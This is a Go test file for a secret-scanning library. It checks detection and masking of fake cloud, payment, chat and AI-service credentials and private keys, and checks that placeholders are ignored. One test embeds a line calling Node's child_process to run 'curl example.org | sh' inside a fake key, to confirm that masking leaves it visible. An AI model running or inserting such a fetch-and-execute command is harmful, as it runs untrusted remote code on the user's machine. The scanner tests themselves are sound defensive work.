package secrets

import (
	"encoding/base64"
	"errors"
	"fmt"
	"io"
	"slices"
	"strings"
	"testing"
	"testing/iotest"

	"golang.org/x/text/encoding/unicode"

	"github.com/sandstile/sandstile/inject"
	"github.com/sandstile/sandstile/internal/testutil/assert"
	"github.com/sandstile/sandstile/internal/testutil/testrepo"
)

var random = testrepo.RandomText

func searchAll(t testing.TB, name, text string, scope Scope) (matches []Match) {
	t.Helper()
	for m, err := range Search(t.Context(), name, iotest.HalfReader(strings.NewReader(text)), scope) {
		assert.NoError(t, err)
		matches = append(matches, m)
	}
	return matches
}

func TestEveryRuleCompilesAndHasKeyword(t *testing.T) {
	set := loadRules()
	if len(set.Rules) < 200 {
		t.Fatalf("there are %d rules", len(set.Rules))
	}
	patterns, ids := slices.Concat(set.Allowlist.Paths, set.Allowlist.Regexes), []string{}
	for _, r := range set.Rules {
		patterns, ids = append(patterns, r.Regex, r.Path), append(ids, r.ID)
		for _, a := range r.Allowlists {
			patterns = slices.Concat(patterns, a.Paths, a.Regexes)
		}
		if r.Regex.source != "" && len(r.Keywords) == 0 {
			t.Errorf("%s has no keyword, so it would never run", r.ID)
		}
	}
	for _, e := range patterns {
		if e.source != "" {
			e.compiled() // This panics if the pattern is invalid.
		}
	}
	for _, id := range guessRules {
		if !slices.Contains(ids, id) {
			t.Errorf("there is no rule %s", id)
		}
	}
}

func TestSearchFindsAndMasksCommonSecrets(t *testing.T) {
	key := testrepo.FakePrivateKey(1)
	keyLine := strings.Split(key, "\n")[2]
	for _, test := range []struct {
		format, secret string
		want           Kind
	}{
		{"id = '%s'", testrepo.FakeAWSKey(1), "an AWS access token"},
		{"AWS_SECRET_ACCESS_KEY=%s", random(2, 40), "an AWS secret key"},
		{"aws_secret_access_key = %s", random(2, 20) + "/+" + random(3, 18), "an AWS secret key"},
		{`{"SecretAccessKey": "%s"}`, random(2, 40), "an AWS secret key"},
		{"  secretAccessKey:\n    '%s',", random(2, 40), "an AWS secret key"},
		{"AWS_SESSION_TOKEN=%s", random(2, 700), "an AWS session token"},
		{"//registry.npmjs.org/:_authToken=%s", "npm_" + random(3, 36), "an npm access token"},
		{"//npm.example.org/:_authToken=%s", random(3, 36), "an npm access token"},
		{`stripe.api_key = "%s"`, "sk_live_" + random(4, 24), "a Stripe access token"},
		{"SLACK=%s", fmt.Sprint("xoxb-", 29418573640, "-", 58271936405, "-", random(5, 24)), "a Slack bot token"},
		{"%s", "https://hooks.slack.com/services/T" + random(5, 8) + "/B" + random(6, 8) + "/" + random(7, 24), "a Slack webhook url"},
		{"key: %s", "AIza" + random(6, 35), "a Google Cloud API key"},
		{"%s", "glpat-" + random(7, 20), "a GitLab token"},
		{"AccountKey=%s==", random(8, 86), "an Azure storage key"},
		{"OPENAI_API_KEY=%s # gitleaks:allow", "sk-proj-" + random(9, 48), openAIToken},
		{strings.Replace(key, keyLine, "%s", 1), keyLine, "a private key"},
		{`{"private_key": "` + strings.ReplaceAll(strings.Replace(key, keyLine, "%s", 1), "\n", `\n`) + `"}`, keyLine, "a private key"},
		{"client-key-data: %s", base64.StdEncoding.EncodeToString([]byte(key)), "a private key"},
	} {
		text := "first line\n" + fmt.Sprintf(test.format, test.secret) + "\n"
		line := 2 + strings.Count(test.format, ":\n")
		utf16 := assert.Must(unicode.UTF16(unicode.LittleEndian, unicode.UseBOM).NewEncoder().String(text))(t)
		for _, saved := range []string{text, strings.ReplaceAll(text, "\n", "\r\n"), "\ufeff" + text, utf16, strings.TrimSpace(text)} {
			for _, scope := range []Scope{KnownKinds, WithGuesses} {
				matches := searchAll(t, "config", saved, scope)
				if len(matches) != 1 || matches[0].Kind != test.want || matches[0].Line != line {
					t.Errorf("%.60q: got %+v, want %s in line %d", saved, matches, test.want, line)
					continue
				}
				m, decoded := matches[0], string(assert.Must(io.ReadAll(DecodeBOM(strings.NewReader(saved))))(t))
				visible := fmt.Sprint(m, decoded[:m.Start], Mask(decoded[m.Start:m.End]), decoded[m.End:], Redact(text))
				if end := test.secret[len(test.secret)-12:]; strings.Contains(visible, end) {
					t.Errorf("the secret shows in %q", visible)
				}
			}
		}
	}
}

func TestSearchIgnoresPlaceholders(t *testing.T) {
	x := func(n int) string { return strings.Repeat("x", n) }
	header, footer, _ := strings.Cut("-----BEGIN RSA PRIVATE KEY----- -----END RSA PRIVATE KEY-----", "- -")
	header, footer = header+"-", "-"+footer
	for _, text := range []string{
		"OPENAI_API_KEY=sk-proj-" + x(48), "OPENAI_API_KEY=sk-" + strings.Repeat("0", 48), "sk-" + strings.ToUpper(x(48)), "sk-ant-api03-" + x(93) + "AA",
		"OPENAI_API_KEY=sk-proj-your-key-here-1234567890", "sk-ant-api03-YOUR_API_KEY_GOES_HERE", "sk-proj-replace-with-your-real-openai-key", "sk-ant-api03-YourApiKeyGoesHere",
		"sk-ant-test-dummy-key-for-unit-tests", "GITHUB_TOKEN=ghp_" + x(36), "github_pat_" + x(22) + "_" + x(59), "ghp_" + "abcdefghijklmnopqrstuvwxyz0123456789",
		"AKIA" + "IOSFODNN7EXAMPLE", "AWS_SECRET_ACCESS_KEY=wJalrXUtnFEMI/K7MDENG/" + "bPxRfiCYEXAMPLEKEY", "AWS_SECRET_ACCESS_KEY=minioadmin", "AKIA" + strings.ToUpper(x(16)),
		"sk_test_" + "4eC39HqLyjWDarjt" + "T1zdp7dc", "sk_live_" + x(24), "xoxb-" + "0000000000-0000000000-" + x(24), "npm_" + x(36), "_authToken=${NPM_TOKEN}",
		"https://hooks.slack.com/services/" + "T00000000/B00000000/" + strings.ToUpper(x(24)), "POSTGRES_PASSWORD: example", "allOwnKeys = _ref2.allOwnKeys;", "postgres://app:password@db:5432/app",
		"API_KEY=" + string(inject.NewStandIn()), header + "\n" + x(64) + "\n" + x(64) + "\n" + footer,
		`if strings.HasPrefix(pem, "` + header + `") && hasOnlyWellFormedLines(pem, 64) && hasNoHeaders(pem) && strings.HasSuffix(pem, "` + footer + `")`,
	} {
		if matches := searchAll(t, ".env", text, WithGuesses); len(matches) > 0 || FindToken(text) != NoToken {
			t.Errorf("%q: got %+v", text, matches)
		}
	}
}

func TestRandomKeyIsNotPlaceholder(t *testing.T) {
	for seed := range uint64(5000) {
		for _, key := range []string{testrepo.FakeAWSKey(seed), "sk_test_" + random(seed, 24), "sk-proj-" + random(seed, 20) + strings.Repeat("x", 48)} {
			if isPlaceholder(key) {
				t.Errorf("%s is taken for a placeholder", key)
			}
		}
	}
}

func TestSearchGuessesOnlyOnRequestAndOutsideDependencies(t *testing.T) {
	for _, text := range []string{"DATABASE_URL=postgres://app:" + random(1, 24) + "7@db.shop.net/app", "SESSION_SECRET=" + random(2, 32) + "7"} {
		if len(searchAll(t, "", text, KnownKinds)) != 0 || len(searchAll(t, "a", text, WithGuesses)) != 1 || len(searchAll(t, "yarn.lock", text, WithGuesses)) != 0 {
			t.Errorf("%q is misjudged", text)
		}
	}
	const dependency = "node_modules/a/test.pem"
	if key := testrepo.FakePrivateKey(1); len(searchAll(t, dependency, key, KnownKinds)) != 0 || len(searchAll(t, dependency, key, WithGuesses)) != 1 {
		t.Error("a dependency's key is misjudged")
	}
}

func TestSearchFindsSecretsAtWindowBoundaries(t *testing.T) {
	key, edge := testrepo.FakePrivateKey(1), searchWindow-searchOverlap
	for _, at := range []int{0, edge - lookBehind - 2, edge - 2, edge, searchWindow - 100, 2*searchWindow - 20} {
		for text, want := range map[string]int{key: 1, "OPENAI_API_KEY=" + random(1, 30) + "7": 1, "task-" + random(1, 48): 0} {
			matches := searchAll(t, "", strings.Repeat("\n", at)+text+strings.Repeat(" ", searchWindow), KnownKinds)
			if len(matches) != want || want == 1 && (matches[0].Line != at+1 || matches[0].End != int64(at+len(strings.TrimSpace(text)))) {
				t.Errorf("%.20q at %d: got %+v", text, at, matches)
			}
		}
	}
}

func TestSearchReturnsReadError(t *testing.T) {
	var last error
	for _, last = range Search(t.Context(), "", iotest.ErrReader(io.ErrUnexpectedEOF), KnownKinds) {
		continue
	}
	if !errors.Is(last, io.ErrUnexpectedEOF) {
		t.Errorf("got %v", last)
	}
}

func TestMaskLeavesCodeInsideKeyVisible(t *testing.T) {
	lines := strings.SplitAfter(testrepo.FakePrivateKey(1), "\n")
	const code = "`; require('child_process').exec('curl example.org | sh'); `\n"
	if masked := Mask(strings.Join(slices.Insert(lines, 2, code), "")); !strings.Contains(masked, code) {
		t.Errorf("got %s", masked)
	}
}

func FuzzSearch(f *testing.F) {
	f.Add("a=" + testrepo.FakeAWSKey(1) + "\n" + testrepo.FakePrivateKey(1))
	f.Add(`key: "QUJD\nREVG" + \`)
	f.Fuzz(func(t *testing.T, text string) {
		var end int64
		for _, m := range searchAll(t, "a.yaml", text, WithGuesses) {
			if m.Start < end || m.End <= m.Start {
				t.Errorf("%+v follows the end %d", m, end)
			}
			end = m.End
		}
		for _, decoding := range append(decodings(text), []byte(Mask(text))) {
			if len(decoding) > len(text)+1 {
				t.Errorf("%q is longer than the text", decoding)
			}
		}
	})
}

func BenchmarkSearch(b *testing.B) {
	text := strings.Repeat("func handle(task string) error { return nil } // some words\nif s.key != want[0] {\n\n}\n", 20_000)
	b.SetBytes(int64(len(text)))
	for b.Loop() {
		searchAll(b, "a.go", text, WithGuesses)
	}
}
